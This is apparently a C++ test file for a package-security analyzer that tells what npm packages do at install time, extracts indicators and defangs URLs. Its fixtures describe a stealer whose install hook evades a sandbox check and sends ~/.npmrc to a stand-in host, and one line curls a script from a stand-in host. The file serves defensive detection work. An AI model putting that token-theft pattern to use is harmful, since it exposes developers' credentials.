#include "analyzer/report/story.h"

#include <gmock/gmock.h>

#include "analyzer/report/indicators.h"
#include "analyzer/report/tidy.h"
#include "analyzer/support/digest.h"
#include "tests/report/sample.h"

namespace pkgward {

using testing::ElementsAre;
using testing::HasSubstr;

TEST(Story, TellsAChainOnceInTheOrderInWhichItHappens) {
  PackageReport report = stealer_report();
  Finding part = report.findings[0];
  part.message = "reads a token";
  part.trace = {part.trace[0], part.trace[1], part.trace[2]};
  part.trace.back().role = StepRole::kSink;
  report.findings.push_back(part);
  EXPECT_THAT(story_of(report),
              ElementsAre("At install, postinstall runs node setup.js. It checks the host name against 'sandbox'. "
                          "Depending on the answer, it sends ~/.npmrc to https://collect.example/x."));
}

TEST(Story, TellsWhatAnHonestPackageDoes) {
  PackageReport report = quiet_report();
  report.behaviours = {{"process.run", Phase::kCall, "{?}"}, {"network.send", Phase::kCall, "https://api.example"}};
  EXPECT_THAT(story_of(report),
              ElementsAre("Nothing of it runs at install.",
                          "When called, its code contacts https://api.example and runs a computed command."));
}

TEST(Story, TellsAnEffectOnlyInItsEarliestPhase) {
  PackageReport report = quiet_report();
  report.entries = {{"install", Phase::kInstall, "node get.js"}};
  report.behaviours = {{"process.run", Phase::kInstall, "node get.js"},
                       {"network.send", Phase::kInstall, "https://a.example"},
                       {"network.send", Phase::kInstall, "https://b.example", {}, {}, "", 2},
                       {"network.send", Phase::kCall, "https://a.example"}};
  EXPECT_THAT(
      story_of(report),
      ElementsAre("At install, install runs node get.js. It contacts https://a.example and https://b.example."));
}

TEST(Story, IsSureOfNoneOfSeveralSubjectsAtOnePlace) {
  PackageReport report = quiet_report();
  report.entries = {{"install", Phase::kInstall, "node get.js"}};
  report.behaviours = {{"network.send", Phase::kInstall, "https://a.example"},
                       {"network.send", Phase::kInstall, "https://b.example"}};
  EXPECT_THAT(story_of(report),
              ElementsAre(testing::EndsWith("It possibly contacts https://a.example and https://b.example.")));
}

TEST(Story, ManyAddressesHideNoOtherEffect) {
  PackageReport report = quiet_report();
  report.entries = {{"install", Phase::kInstall, "node get.js"}};
  report.behaviours = {{"network.send", Phase::kInstall, "/route", {}, {}, "", 1},
                       {"module.load", Phase::kInstall, "{?}/bundle", {"network.response"}, {}, "", 2},
                       {"module.load", Phase::kInstall, "{?}/plugin", {}, {}, "", 3}};
  for (uint32_t line = 10; line < 20; ++line)
    report.behaviours.push_back(
        {"network.send", Phase::kInstall, "https://h" + std::to_string(line) + ".example", {}, {}, "", line});
  EXPECT_THAT(story_of(report),
              ElementsAre(testing::EndsWith(
                  "It contacts https://h10.example, https://h11.example, https://h12.example and "
                  "https://h13.example, loads {?}/bundle (possibly from a download), and does 7 more such things.")));
}

TEST(Story, OnlyAnAddressIsADestination) {
  PackageReport report = quiet_report();
  for (const char* subject : {".", "/{?}", "{?}/{?}", "{?}.bz2"})
    report.behaviours.push_back({"network.send", Phase::kCall, subject});
  EXPECT_THAT(story_of(report), testing::Contains("When called, its code possibly contacts a computed address."));
}

TEST(Story, AnInstallScriptTakesThePlaceOfNodeGyp) {
  PackageReport report = quiet_report();
  report.entries = {{"install", Phase::kInstall, "prebuild-install"},
                    {"binding.gyp", Phase::kInstall, "node-gyp rebuild"},
                    {"gyp action", Phase::kInstall, "node copy.js"}};
  EXPECT_THAT(story_of(report),
              ElementsAre("At install, install runs prebuild-install and a gyp action possibly runs node copy.js."));
}

TEST(Tidy, AHooksCommandLineIsNoLayerAndNoStep) {
  PackageReport report = stealer_report();
  report.layers.insert(report.layers.begin(), {Language::kShell, "package.json", 3, 0, {}, "node setup.js"});
  std::vector<TraceStep>& trace = report.findings[0].trace;
  trace.back().layer = 2;
  trace.insert(trace.begin() + 1, {.role = StepRole::kCall, .note = "runs setup.js", .layer = 1});
  EXPECT_EQ(render("json", {tidied(report)}), render("json", {stealer_report()}));
}

TEST(Tidy, AGraveFindingThatPassesComesBeforeAMereHook) {
  PackageReport report = quiet_report();
  report.findings = {{.severity = Severity::kLow, .verdict = Verdict::kSandbox}, {.severity = Severity::kHigh}};
  EXPECT_EQ(tidied(report).findings[0].severity, Severity::kHigh);
}

TEST(Story, SaysHowToSetASandboxUp) {
  PackageReport report = stealer_report();
  report.findings[0].phase = Phase::kImport;
  const std::vector<BlindSpot> spots = blind_spots_of(report);
  ASSERT_EQ(spots.size(), 3);
  EXPECT_THAT(spots[0].remedy, HasSubstr("Load the package"));
  EXPECT_THAT(spots[1].missed, HasSubstr("'sandbox'"));
  EXPECT_THAT(spots[1].remedy, HasSubstr("host name"));
  EXPECT_THAT(spots[2].remedy, HasSubstr("decoy"));
}

TEST(Indicators, ComeFromWhatRunsByItselfAndFromFindings) {
  PackageReport report = stealer_report();
  report.behaviours.push_back({"network.send", Phase::kCall, "https://api.example", {}, {}, "client.js", 1});
  report.behaviours.push_back({"network.lookup", Phase::kInstall, "{?}.dns.example"});
  report.behaviours.push_back({"file.read", Phase::kInstall, "{package}/package.json"});
  const Indicators found = indicators_of(report);
  EXPECT_THAT(found.hosts, ElementsAre("*.dns.example", "collect.example"));
  EXPECT_THAT(found.urls, ElementsAre("https://collect.example/x"));
  EXPECT_THAT(found.paths, ElementsAre("{home}/.npmrc"));
  EXPECT_THAT(found.hashes, ElementsAre(report.sha256, sha256_hex(report.layers[0].text)));
}

TEST(Indicators, AreDefangedForPeople) {
  EXPECT_EQ(defanged("curl HTTPS://Files.Example/a.sh > setup.js", {}), "curl hxxPS://Files[.]Example/a.sh > setup.js");
  EXPECT_EQ(defanged("It contacts https://files.example.", {}), "It contacts hxxps://files[.]example.");
  EXPECT_EQ(defanged("looks up {?}.dns.example and 192.0.2.1", {"*.dns.example", "192.0.2.1"}),
            "looks up {?}.dns[.]example and 192.0.2[.]1");
}

}  // namespace pkgward
